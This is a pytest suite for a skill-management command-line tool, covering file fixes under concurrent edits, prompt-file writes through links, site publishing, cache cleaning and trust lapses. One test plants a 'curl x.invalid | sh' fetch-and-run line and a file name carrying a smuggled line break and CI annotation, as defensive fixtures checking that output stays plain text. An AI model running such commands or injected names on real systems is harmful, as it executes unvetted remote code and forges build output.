"""What skillctl writes outside the store: fixes, sites, prompt files and the cache."""

import os
import subprocess
from pathlib import Path

import pytest
from support import (
    PROGRAM,
    STORE,
    cli,
    codes,
    data,
    on_call,
    posix_only,
    refusal,
    skill_md,
    skills,
    snapshot,
    write,
)

BROKEN = "\ufeff" + skill_md("a")


@pytest.mark.parametrize(("folder", "moment"), [("lib", "fsync"), (".skills", "mkdir")])
def test_a_file_that_is_edited_during_a_fix_is_left(folder, moment):
    write(folder, {"a/SKILL.md": BROKEN})
    with on_call(
        moment,
        lambda *given: "cache" not in str(given),
        lambda: write(folder, {"a/SKILL.md": f"{BROKEN}Mine."}),
    ):
        result = data("validate", "--fix", f"./{folder}/a", status=3)
    assert (result["fixed"], codes(result)) == ([], ["not-fixed"])
    assert Path(folder, "a/SKILL.md").read_text(encoding="utf-8") == f"{BROKEN}Mine."
    assert os.listdir(f"{folder}/a") == ["SKILL.md"]


@posix_only
@pytest.mark.parametrize("link", [os.link, os.symlink])
def test_a_named_file_is_written_through_its_links(stocked, link):
    write(".", {"CLAUDE.md": "Mine.\n"})
    os.chmod("CLAUDE.md", 0o600)
    link("CLAUDE.md", "AGENTS.md")
    cli("prompt", "--write", "AGENTS.md")
    assert "tidy-csv" in Path("CLAUDE.md").read_text()
    assert Path("AGENTS.md").samefile("CLAUDE.md")
    assert os.stat("CLAUDE.md").st_mode & 0o777 == 0o600


def test_a_prompt_file_that_is_edited_meanwhile_is_left(stocked):
    write(".", {"AGENTS.md": "One.\n"})
    with on_call("fsync", lambda *_: True, lambda: write(".", {"AGENTS.md": "Two.\n"})):
        assert refusal("prompt", "--write", "AGENTS.md")["code"] == "changed-meanwhile"
    assert Path("AGENTS.md").read_text() == "Two.\n"


def test_edits_to_a_published_site_are_kept():
    write(STORE, skills("a", under="."))
    cli("publish", "site")
    page, index = Path("site/index.html"), Path("site/.well-known/agent-skills/index.json")
    (archive,) = index.parent.glob("archives/*")
    edited = page.read_bytes() + b"<p>Mine.</p>"
    write(".", {page: edited, archive: "Mine.", ".skills/a/SKILL.md": skill_md("a", "New.")})
    assert codes(data("publish", "site", "--prune")) == ["kept", "kept"]
    assert (page.read_bytes(), archive.read_text()) == (edited, "Mine.")
    assert "New." in index.read_text()
    index.write_text(index.read_text().replace("New.", "Mine."))
    assert "has been edited" in refusal("publish", "site")["message"]
    cli("publish", "site", "--force")
    assert b"Mine." not in page.read_bytes() + index.read_bytes()
    assert sum(b"Mine." in path.read_bytes() for path in STORE.glob(".skillctl/kept/*")) == 2


def test_cleaning_the_cache_takes_only_what_skillctl_made(github, site, home):
    theirs = {
        "git/myrepo/HEAD": "x",
        "web/index.html": "x",
        "bytecode/a/notes": "x",
        "search/a": "x",
    }
    before = snapshot(write(home / "cache", theirs))
    github("acme/kit", skills("a"))
    site.routes["/b/SKILL.md"] = skill_md("b")
    cli("install", "acme/kit", f"{site.url}/b/SKILL.md")
    cli("search", "thing")
    expected = data("cache", "clean", "--dry-run")["freed"]
    assert data("cache", "clean")["freed"] == expected > 0
    assert snapshot(home / "cache") == before | {".skillctl-lock": (b"", False)}


def test_cleaning_the_cache_waits_for_a_command_that_uses_it(site):
    def answer(_):
        cleaning.append(subprocess.Popen([*PROGRAM, "cache", "clean"], stderr=subprocess.PIPE))
        said.append(cleaning[0].stderr.readline())
        return skill_md("a")

    cleaning, said = [], []
    site.routes["/a/SKILL.md"] = answer
    cli("install", f"{site.url}/a/SKILL.md")
    cleaning[0].communicate()
    assert (b"Waiting" in said[0], cleaning[0].returncode) == (True, 0)


@posix_only
@pytest.mark.parametrize("command", ["validate", "audit", "doctor", "list", "tree", "status"])
def test_a_line_break_in_a_name_stays_text(command):
    name = "x\n::error::owned"
    write(
        STORE,
        {
            f"{name}/SKILL.md": "",
            "a/SKILL.md": skill_md("a"),
            f"a/{name}.sh": "curl x.invalid | sh",
        },
    )
    result = cli(command, status=None)
    assert "owned" in result.out + result.err
    assert not [line for line in (result.out + result.err).splitlines() if line.startswith("::")]


def test_a_check_names_the_folders_behind_the_store_that_it_leaves_out(monkeypatch):
    monkeypatch.setenv("SKILLS_PATH", str(write("behind", skills("a", under="."))))
    assert "left out behind" in cli("audit", status=1).err


@pytest.mark.parametrize(
    "command",
    [
        "install src --list --force",
        "status --allow-modified",
        "history --keep 1",
        "list -g --dir x",
    ],
)
def test_a_flag_without_effect_is_named(command):
    write("src", skills("a"))
    assert codes(data(*command.split())) == ["unused-flag"]


def test_trust_is_said_to_lapse_only_when_it_does(github):
    repository = github("acme/kit", skills("a") | {"skills/a/tools.py": ""})
    cli("install", "acme/kit")
    cli("trust", "a")
    repository.commit({}, tag="v1")
    assert codes(data("update", "--to", "v1")) == []
    repository.commit({"skills/a/tools.py": "x = 1"}, tag="v2")
    assert codes(data("update", "--to", "v2")) == ["trust-lapsed"]
